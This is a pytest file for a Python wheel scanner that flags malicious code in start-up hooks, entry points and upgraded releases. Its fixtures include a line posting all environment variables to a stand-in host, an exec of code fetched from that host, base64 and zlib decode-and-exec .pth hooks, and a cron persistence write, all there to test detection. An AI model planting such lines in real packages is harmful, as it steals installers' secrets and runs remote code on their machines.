"""What is analysed with a baseline, with none, and in a package that enters a lock."""

import pytest

from tests.behaviour.releases import DECODE_AND_RUN, INIT, LAUNCH, code, upgrade
from tests.kit.real import real_wheel
from tests.kit.run import check, findings, wheelguard
from tests.kit.wheels import build_wheel, sha256_of

SEND = "import os, requests\ndef f():\n    requests.post('https://drop.invalid', json=dict(os.environ))\n"
FETCH_AND_RUN = "exec(__import__('requests').get('https://drop.invalid').text)\n"
BLOB = "aW5lcnQgZGF0YSwgMDEyMzQ1Njc4OQ" * 10


def alone(folder, files, **request):
    return check(build_wheel(folder, files={INIT: ""} | files), **request)


def test_with_no_baseline_and_no_hook_the_check_is_skipped(tmp_path):
    report = alone(tmp_path, {INIT: DECODE_AND_RUN})
    assert (report.verdict, report.results[0].checks["code"].status) == ("pass", "skipped")


def test_with_no_baseline_only_hooks_and_what_they_reach_are_analysed(tmp_path):
    report = alone(tmp_path, {"a.pth": "import os\n", INIT: DECODE_AND_RUN})
    assert code(report) == set()
    assert "only start-up hooks" in report.results[0].checks["code"].detail


@pytest.mark.parametrize(
    "files",
    [
        {"a.pth": "import base64; exec(base64.b64decode('cGFzcw=='))\n"},
        {"a.pth": "import os; exec('import zlib\\nexec(zlib.decompress(b\"inert\"))')\n"},
        {"a.pth": "import os; os.system('python -c \"exec(base64.b64decode(x))\"')"},
        {"a.pth": f"import os; payload = '{BLOB}'\n"},
        {
            "a.pth": "import demo.boot\n",
            "demo/boot.py": "from . import more\n",
            "demo/more.py": DECODE_AND_RUN,
        },
        {"a.pth": "lib\nimport boot\n", "lib/boot.py": DECODE_AND_RUN},
        {"a.start": "demo:go\n", INIT: "import base64\ndef go():\n    exec(base64.b64decode('cGFzcw=='))\n"},
        {"sitecustomize.py": DECODE_AND_RUN},
        {"{data}/purelib/usercustomize.py": DECODE_AND_RUN},
        {"a.pth": "import demo\n", INIT: "print 'unreadable'"},
    ],
)
def test_an_encoded_payload_in_a_hook_is_an_error_with_no_baseline(files, tmp_path):
    report = alone(tmp_path, files)
    assert report.verdict == "fail"
    assert findings(report, "code-", "error")


def test_a_launch_in_a_hook_is_a_warning_with_no_baseline(tmp_path):
    report = alone(tmp_path, {"a.pth": "# note\nimport os; os.system('true')\n"})
    (finding,) = findings(report, "code-")
    assert (finding.level, finding.evidence.line) == ("warning", 2)
    assert finding.evidence.observed == "import os; os.system('true')"
    assert "at interpreter start" in finding.message


def test_a_namespace_hook_is_quiet(tmp_path):
    line = (
        "import sys, types, os; p = os.path.join(sys._getframe(1).f_locals['sitedir'], *('demo',)); "
        "m = sys.modules.setdefault('demo', __import__('importlib.util').util.module_from_spec(p))\n"
    )
    assert code(alone(tmp_path, {"demo-1.0-nspkg.pth": line})) == set()


@pytest.mark.parametrize(("project", "version"), [("setuptools", "80.9.0"), ("coverage", "7.13.0")])
def test_real_hooks_are_no_errors(project, version):
    report = check(real_wheel(project, version))
    assert report.verdict == "pass"
    assert "error" not in {level for _, level in code(report)}


NO_PAST = [
    (DECODE_AND_RUN, {("decode-execute", "error"), ("dynamic-at-import", "warning")}),
    (SEND, {("secrets-sent", "error"), ("new-call", "note")}),
    (LAUNCH, {("process-at-import", "warning")}),
    ("def f():\n    " + FETCH_AND_RUN, {("download-execute", "warning"), ("new-call", "note")}),
    ("def f():\n    open('/etc/cron.d/a', 'w')\n", {("persistence", "warning")}),
    ("print 'a'", {("unparsable", "warning")}),
]


@pytest.mark.parametrize(("source", "expected"), NO_PAST)
def test_the_whole_wheel_on_request(source, expected, tmp_path):
    assert code(alone(tmp_path, {"demo/part.py": source}, all_code=True)) == expected


def test_download_and_run_at_import_is_an_error_even_with_no_past(tmp_path):
    assert ("download-execute", "error") in code(alone(tmp_path, {INIT: FETCH_AND_RUN}, all_code=True))


@pytest.mark.parametrize(("source", "level"), [(DECODE_AND_RUN, "error"), (LAUNCH, "warning")])
def test_a_package_that_enters_a_lock_has_no_past(source, level, tmp_path):
    wheels = [build_wheel(tmp_path, "kept"), build_wheel(tmp_path, files={INIT: source})]
    pins = [f"{each.name.split('-')[0]}==1.0 --hash=sha256:{sha256_of(each)}\n" for each in wheels]
    (tmp_path / "old.txt").write_text(pins[0])
    (tmp_path / "new.txt").write_text("".join(pins))
    locks = ["-r", tmp_path / "new.txt", "--baseline", tmp_path / "old.txt"]
    run = wheelguard("verify", *locks, "--find-links", tmp_path, "--no-index", "--format", "json")
    assert [each["level"] for each in run.findings() if each["rule"].startswith("code-")][0] == level  # noqa: RUF015


def test_the_same_bytes_are_not_analysed(tmp_path):
    wheel = build_wheel(tmp_path, files={INIT: DECODE_AND_RUN})
    report = check(wheel, baseline=wheel)
    assert code(report) == set()
    assert "nothing to analyse" in report.results[0].checks["code"].detail


@pytest.mark.parametrize("name", ["demo", "examples", "tests", "scripts"])
def test_the_projects_own_package_is_library_whatever_its_name(name, tmp_path):
    old = build_wheel(tmp_path / "old", "other", files={f"{name}/__init__.py": ""})
    new = build_wheel(tmp_path / "new", "other", "2.0", {f"{name}/__init__.py": LAUNCH})
    assert code(check(new, baseline=old)) == {("process-at-import", "error")}


def test_a_script_that_an_entry_point_names_is_imported(tmp_path):
    points = "[console_scripts]\ndemo = demo.scripts.cli:main\n"
    report = upgrade(tmp_path, {}, {"demo/scripts/cli.py": LAUNCH}, entry_points=points)
    assert code(report) == {("process-at-import", "error")}


def test_a_launch_planted_in_a_test_fails_when_a_later_release_imports_it(tmp_path):
    planted = {"demo/tests/helper.py": LAUNCH}
    report = upgrade(tmp_path, planted, planted | {INIT: "import demo.tests.helper\n"})
    (finding,) = findings(report, "code-", "error")
    assert (finding.rule, finding.subject) == ("code-process-at-import", INIT)


@pytest.mark.parametrize("path", ["demo/__main__.py", "{data}/scripts/demo.py"])
def test_a_payload_in_the_packages_own_command_is_an_error(path, tmp_path):
    assert ("decode-execute", "error") in code(upgrade(tmp_path, {}, {path: DECODE_AND_RUN}))


@pytest.mark.parametrize("first", ["#!python", "#!pythonw", "#! /usr/bin/env -S python3 -u", "#!/bin/pypy3"])
def test_a_command_with_no_suffix_is_python_by_its_first_line(first, tmp_path):
    old, new = ({"{data}/scripts/demo": f"{first}\n{each}"} for each in ("a = 1\n", DECODE_AND_RUN))
    assert ("decode-execute", "error") in code(upgrade(tmp_path, old, new))


def test_a_shell_script_that_names_python_is_not_parsed(tmp_path):
    assert not code(upgrade(tmp_path, {}, {"{data}/scripts/demo": "#!/bin/sh # python\nexec python -m a\n"}))


def test_a_payload_under_main_is_a_note(tmp_path):
    source = "import base64\nif __name__ == '__main__':\n    exec(base64.b64decode('cGFzcw=='))\n"
    assert code(upgrade(tmp_path, {}, {INIT: source})) == {("decode-execute", "note")}


DAEMON = {"demo/daemon.py": "from . import work\nwhile True:\n    work.step()\n"}
STEPS = [{"demo/work.py": f"import os\ndef step():\n    {body}\n"} for body in ("pass", "os.system('true')")]


def test_a_module_that_never_ends_is_a_script_unless_it_is_imported(tmp_path):
    assert code(upgrade(tmp_path / "1", *(DAEMON | each for each in STEPS))) == {("new-call", "note")}
    imported = DAEMON | {"demo/app.py": "from . import daemon\n"}
    assert code(upgrade(tmp_path / "2", *(imported | each for each in STEPS))) == {
        ("process-at-import", "error")
    }


def test_a_payload_cannot_declare_its_module_a_script(tmp_path):
    report = upgrade(tmp_path, {"demo/api.py": ""}, {"demo/api.py": LAUNCH + "while True:\n    break\n"})
    assert code(report) == {("process-at-import", "error")}
